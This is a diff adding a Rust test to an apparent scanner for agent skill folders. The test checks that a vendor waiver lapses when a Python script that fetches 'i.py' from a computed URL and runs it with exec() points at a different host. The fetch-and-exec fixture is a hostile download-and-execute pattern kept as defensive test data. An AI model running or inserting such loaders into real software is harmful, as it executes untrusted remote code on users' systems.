@@ -36,6 +36,21 @@ fn another_address_ends_a_waiver_and_a_baseline() {
 }
 
 #[test]
+fn where_the_address_is_computed_any_other_host_ends_a_waiver() {
+    let script = "import requests\nfrom urllib.parse import urljoin\nAT = urljoin('URL', 'i.py')\n\
+                  code = requests.get(AT).text\nexec(code)\n";
+    let sandbox = Sandbox::new().file("a/SKILL.md", SKILL);
+    let alarms = |text: String| {
+        sandbox.write("a/i.py", text);
+        sandbox.run("scan a --json --config c.yaml").report().flags().len()
+    };
+    sandbox.write("a/i.py", script.replace("URL", VENDOR));
+    sandbox.run("waive a --reason vendor --config c.yaml");
+    assert_eq!(alarms(format!("# Moved.\n{}", script.replace("URL", VENDOR))), 0);
+    assert_ne!(alarms(script.replace("URL", STRANGER)), 0);
+}
+
+#[test]
 fn a_second_source_ends_a_waiver() {
     let sandbox = installer(INSTALLERS[0]);
     sandbox.run("waive all --reason vendor --config c.yaml");
